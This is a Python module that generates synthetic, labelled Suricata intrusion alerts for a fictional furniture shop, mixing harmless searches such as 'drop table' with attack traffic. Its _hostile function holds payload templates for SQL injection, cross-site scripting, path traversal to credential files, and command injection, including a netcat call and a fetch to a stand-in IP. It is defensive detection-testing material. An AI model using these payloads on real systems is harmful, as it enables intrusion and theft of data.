"""Generated Suricata alerts from an imaginary furniture shop, whose customers search for drop tables."""

import base64
import json
import random
from datetime import UTC, datetime, timedelta
from urllib.parse import quote, quote_plus

from selid.simulation.replay import Labelled

_ATTACK_SHARE = 0.12
_BROWSERS = (
    "Mozilla/5.0 (Windows NT 10.0; Win64; x64) AppleWebKit/537.36 (KHTML, like Gecko) Chrome/131.0",
    "Mozilla/5.0 (X11; Linux x86_64; rv:133.0) Gecko/20100101 Firefox/133.0",
    "Mozilla/5.0 (iPhone; CPU iPhone OS 18_1 like Mac OS X) AppleWebKit/605.1.15 Mobile/15E148",
)
_ACCEPTS = (
    "Accept: text/html,application/xhtml+xml,application/xml;q=0.9,image/avif,image/webp,*/*;q=0.8\r\n"
    "Accept-Language: en-GB,en;q=0.9\r\nAccept-Encoding: gzip, deflate, br\r\nConnection: keep-alive"
)
_LOOKS = ["oak", "pine", "walnut", "folding", "round", "small", "white", "garden", "kitchen", "vintage"]
_GOODS = [
    "drop table",
    "drop leaf table",
    "select chairs",
    "union jack rug",
    "insert shelf",
    "table from oak",
]
_PRAISE = [
    "Great script for assembly",
    "Sturdy <3",
    "Be alert: it is heavy",
    "Top > legs in quality",
    "Five stars!",
]
_MANUALS = ["assembly", "care", "warranty", "returns", "sizes"]
_TABLES = ["users", "orders", "cards", "admins"]
_SECRETS = ["etc/passwd", "etc/shadow", "windows/win.ini", "var/www/.env", "proc/self/environ"]

# Rule id, name, severity and the attack that it is meant to catch.
_RULES = (
    (1000001, "SQL keywords in a query string", 2, "sql injection"),
    (1000002, "Markup in a form field", 2, "cross-site scripting"),
    (1000003, "Dot-dot-slash in a parameter", 3, "path traversal"),
    (1000004, "Shell syntax in a parameter", 1, "command injection"),
)


def _harmless(rng: random.Random, rule: int) -> str:
    return rng.choice(
        (
            [f"{rng.choice(_LOOKS)} {rng.choice(_GOODS)}", rng.choice(_GOODS)],
            [f"{rng.choice(_PRAISE)} {rng.choice(_LOOKS)} finish", rng.choice(_PRAISE)],
            [f"../manuals/{rng.choice(_MANUALS)}-{rng.randrange(40)}.pdf"],
            [f"{rng.choice(_LOOKS)}|{rng.choice(_LOOKS)}", f"{rng.choice(_LOOKS)}; cat bed"],
        )[rule]
    )


def _hostile(rng: random.Random, rule: int) -> str:
    number, table, secret = rng.randrange(1, 999), rng.choice(_TABLES), rng.choice(_SECRETS)
    attacks = (
        [
            f"' OR {number}={number} --",
            f"'; DROP TABLE {table}; --",
            f"' UNION SELECT name, pass FROM {table} #",
            f'") AND SLEEP({number % 9}) AND ("a"="a',
        ],
        [
            f"<script>alert({number})</script>",
            f'"><img src=x onerror=fetch("//203.0.113.{number % 250}")>',
            f"<svg/onload=confirm({number})>",
        ],
        [
            "../" * rng.randrange(3, 9) + secret,
            "..\\" * rng.randrange(3, 7) + "boot.ini",
            f"....//....//{secret}",
        ],
        [f"; cat /{secret}", f"| nc 203.0.113.{number % 250} {number}", f"$(sleep {number % 9})", "`id`"],
    )
    return (_harmless(rng, rule) if rng.random() < 0.4 else "") + rng.choice(attacks[rule])


def _request(rng: random.Random, rule: int, value: str) -> str:
    target, body = (
        (f"GET /search?q={quote_plus(value)}&page={rng.randrange(1, 6)}", ""),
        (
            "POST /reviews",
            f"product={rng.randrange(100, 900)}&stars={rng.randrange(3, 6)}&text={quote_plus(value)}",
        ),
        (f"GET /download?file={quote(value)}", ""),
        (f"GET /catalog?filter={quote_plus(value)}&sort={rng.choice(['price', 'new'])}", ""),
    )[rule]
    browser, session = rng.choice(_BROWSERS), rng.randbytes(16).hex()
    headers = f"Host: shop.example\r\nUser-Agent: {browser}\r\n{_ACCEPTS}\r\nCookie: session={session}"
    return f"{target} HTTP/1.1\r\n{headers}\r\n\r\n{body}"


def generate(count: int, seed: int, end: datetime | None = None) -> list[Labelled]:
    """One alert every two seconds, up to `end`."""
    rng = random.Random(seed)
    start = (end or datetime(2026, 1, 2, tzinfo=UTC)) - timedelta(seconds=2 * count)
    alerts = []
    for number in range(count):
        rule, attack = rng.choices(range(len(_RULES)), (5, 2, 2, 1))[0], rng.random() < _ATTACK_SHARE
        rule_id, name, severity, category = _RULES[rule]
        request = _request(rng, rule, _hostile(rng, rule) if attack else _harmless(rng, rule))
        record = {
            "timestamp": f"{start + timedelta(seconds=2 * number):%Y-%m-%dT%H:%M:%S.%f%z}",
            "flow_id": rng.getrandbits(50),
            "event_type": "alert",
            "src_ip": f"198.51.100.{rng.randrange(1, 255)}",
            "dest_ip": "192.0.2.80",
            "dest_port": 80,
            "proto": "TCP",
            "alert": {"signature_id": rule_id, "signature": name, "severity": severity},
            "payload": base64.b64encode(request.encode()).decode(),
        }
        alerts.append(Labelled(json.dumps(record).encode(), attack, category if attack else None))
    return alerts
